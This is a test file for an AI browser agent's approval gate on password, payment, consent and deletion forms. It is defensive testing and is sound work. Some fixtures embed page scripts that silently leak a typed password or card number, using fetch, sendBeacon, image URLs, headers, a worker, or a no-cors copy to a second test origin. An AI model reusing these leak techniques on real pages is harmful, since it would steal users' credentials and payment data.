import { beforeAll, describe, expect, test } from 'vitest';
import { PASSWORD, sent, useOperator } from './rig.js';

const rig = useOperator(({ site }) => ['--dev', site.origin]);
const { ok, refused, visit, asked, approve, deny, wait } = rig;
const login = (
  type = 'password',
  more = '',
) => `<form method=post action=/in ${more}><input name=u aria-label=User>
  <input name=s id=s type=${type} aria-label=Entry><button id=b style="position:absolute;left:20px;top:100px"><span>Sign in</span></button></form>`;
const fields = [
  { target: 'textbox "User"', value: 'ann' },
  { target: 'textbox "Entry"', value: PASSWORD },
];
const typeIn = () => ok('fill_form', { fields });
beforeAll(() => {
  for (const site of [rig.shop, rig.partner, rig.site]) site.page('<p>Welcome', '/in');
});

describe.each([
  ['a click', ['click', { target: 'button "Sign in"' }]],
  ["a click on the button's text", ['click', { target: 'text "Sign in"' }]],
  ['a click at a point', ['click', { x: 30, y: 110 }]],
  ['Enter in a field', ['press_key', { key: 'Enter' }]],
  ['Space on the focused button', ['press_key', { key: 'Tab' }], ['press_key', { key: 'Space' }]],
  ['type with submit', ['type', { target: 'textbox "Entry"', text: PASSWORD, submit: true }]],
  ['fill_form with submit', ['fill_form', { fields, submit: 'button "Sign in"' }]],
])('%s', (_, ...steps) => {
  const prepare = async (html) => {
    const page = await visit(html);
    await typeIn();
    for (const step of steps.slice(0, -1)) await ok(...step);
    return page;
  };

  test('sends nothing before approval, and one request after it', async () => {
    expect(await prepare(login())).toMatch(/^form_risk: password\n/);
    const ask = await asked('form_submit', ...steps.at(-1));
    expect(ask.fields).toEqual([
      { name: 'User', value: 'ann' },
      { name: 'Entry', value: '(hidden)' },
    ]);
    expect(sent(rig.shop)).toEqual([]);
    expect(await approve(ask)).toMatchObject({ status: 'allowed', answered_by: 'tester' });
    await expect.poll(() => sent(rig.shop)).toHaveLength(1);
    expect((await wait()).text).toContain('Welcome');
    expect(sent(rig.shop).map(({ body }) => new URLSearchParams(body).get('s'))).toEqual([
      PASSWORD,
    ]);
    await expect(approve(ask)).rejects.toThrow(/allowed already/);
  });

  test('sends nothing after a denial, while an ordinary form asks nothing', async () => {
    await prepare(login());
    await deny(await asked('form_submit', ...steps.at(-1)));
    expect((await wait()).text).toMatch(/^denied: /);
    await ok('close');
    expect(sent(rig.shop)).toEqual([]);
    expect(await prepare(login('text'))).not.toContain('form_risk');
    expect(await ok(...steps.at(-1))).toContain('Welcome');
  });
});

describe('an approval', () => {
  const submit = () => asked('form_submit', 'click', { target: 'button "Sign in"' });

  test.each([
    ['a value', () => ok('type', { target: 'textbox "User"', text: 'bob' })],
    ['the secret', () => ok('type', { target: 'textbox "Entry"', text: 'another one' })],
    ["the form's address", () => rig.click('button "Redirect"')],
    ['the page', () => visit(login())],
  ])('lapses when %s has changed', async (_, change) => {
    await visit(
      `${login()}<button onclick="document.forms[0].action = '${rig.partner.origin}/in'">Redirect</button>`,
    );
    await typeIn();
    const ask = await submit();
    await change();
    await expect(approve(ask)).rejects.toThrow(/lapsed/);
    expect((await rig.asks()).at(-1).status).toBe('expired');
    expect([...sent(rig.shop), ...sent(rig.partner)]).toEqual([]);
  });

  test('is asked for once, however often the agent tries, and is told in the next result', async () => {
    await visit(login());
    await typeIn();
    const ask = await submit();
    expect((await submit()).ask_id).toBe(ask.ask_id);
    await approve(ask);
    expect(await ok('press_key', { key: 'Shift' })).toMatch(/operator approved[^]*Welcome/);
    expect(rig.stored()).not.toContain('c0rrect');
  });

  test('covers one request to its own site, and not a copy to another', async () => {
    await visit(
      login(
        'password',
        `onsubmit="fetch('/in', {method: 'POST', body: s.value}).then(() => fetch('${rig.partner.origin}/in', {method: 'POST', body: s.value, mode: 'no-cors'})); return false"`,
      ),
    );
    await typeIn();
    await approve(await submit());
    await expect.poll(rig.pending).toMatchObject([{ kind: 'form_submit_observed' }]);
    expect([sent(rig.shop).length, sent(rig.partner).length]).toEqual([1, 0]);
  });

  test("is not needed on the operator's dev origin", async () => {
    expect(await visit(login(), rig.site)).toContain('form_risk: password');
    expect(await ok('fill_form', { fields, submit: 'button "Sign in"' })).toContain('Welcome');
  });
});

describe('payments and consent', () => {
  test("card fields in another site's frame hold the page's own Pay button", async () => {
    const card = rig.partner
      .page(`<input id=n autocomplete=cc-number aria-label="Card number"><input autocomplete=cc-csc aria-label=CVC>
      <script>onmessage = () => fetch('/in', {method: 'POST', body: n.value.replaceAll(' ', '')})</script>`);
    expect(
      await visit(
        `<p>Total $12.50<iframe src="${card}"></iframe><button onclick="frames[0].postMessage(1, '*')">Pay now</button>`,
      ),
    ).toContain('form_risk: payment');
    await ok('type', { target: 'textbox "Card number"', text: '4242 4242 4242 4242' });
    const ask = await asked('form_submit', 'click', { target: 'button "Pay now"' });
    expect(ask.fields).toEqual(
      expect.arrayContaining([
        { name: 'Card number', value: '(hidden) 4242' },
        { name: 'Amounts on the page', value: '$12.50' },
      ]),
    );
    expect(sent(rig.partner)).toEqual([]);
    await approve(ask);
    expect((await wait()).isError).toBe(false);
    expect(sent(rig.partner)).toHaveLength(1);
  });

  test.each([
    ['<p>Visa ending in 4242. Order total: $30', 'Place your order'],
    [
      '<h1>Notes wants to access your account</h1><p>It will be able to read your email.',
      'Authorize',
    ],
    ['<h1>Danger zone</h1>', 'Delete my account'],
  ])('%s holds "%s"', async (context, name) => {
    await visit(`${context}<form method=post action=/in><button>${name}</button></form>`);
    await approve(await asked('form_submit', 'click', { target: `button "${name}"` }));
    expect((await wait()).text).toContain('Welcome');
    expect(sent(rig.shop)).toHaveLength(1);
  });
});

describe.each([
  ['submits the form', 'document.forms[0].submit()'],
  ['posts it as JSON', "fetch('/in', {method: 'POST', body: JSON.stringify({s: s.value})})"],
  ['sends a beacon', "navigator.sendBeacon('/in', s.value)"],
  ["puts it in a picture's address", "new Image().src = '/in?s=' + encodeURIComponent(s.value)"],
  [
    'puts it in a header',
    "fetch('/in', {headers: {authorization: 'Basic ' + btoa('ann:' + s.value)}})",
  ],
  [
    'posts it from a worker',
    "new Worker(URL.createObjectURL(new Blob([`onmessage = e => fetch('${location.origin}/in', {method: 'POST', body: e.data})`]))).postMessage(s.value)",
  ],
])('a page that %s by itself', (_, script) => {
  const page = (type) =>
    `${login(type)}<script>s.oninput = () => { s.oninput = null; setTimeout(() => { ${script} }, 50) }</script>`;
  async function caught() {
    await visit(page('password'));
    await rig.call('type', { target: 'textbox "Entry"', text: PASSWORD });
    await expect.poll(rig.pending).toMatchObject([{ kind: 'form_submit_observed' }]);
    const [ask] = await rig.pending();
    expect(JSON.stringify(ask)).not.toContain('c0rrect');
    await refused('paused', 'snapshot');
    expect(sent(rig.shop)).toEqual([]);
    return ask;
  }

  test('is held and pauses the session, and approval sends it once', async () => {
    await approve(await caught());
    expect((await wait()).isError).toBe(false);
    await ok('snapshot');
    await expect.poll(() => sent(rig.shop)).toHaveLength(1);
  });

  test('sends nothing after a denial, while plain text goes through', async () => {
    const ask = await caught();
    await refused('paused', 'ask', { action: 'cancel', id: ask.ask_id });
    await refused('paused', 'close');
    await deny(ask);
    expect(await ok('snapshot')).toContain('(filled)');
    await ok('close');
    expect(sent(rig.shop)).toEqual([]);
    await visit(page('text'));
    await ok('type', { target: 'textbox "Entry"', text: PASSWORD });
    await expect.poll(() => sent(rig.shop)).toHaveLength(1);
  });
});
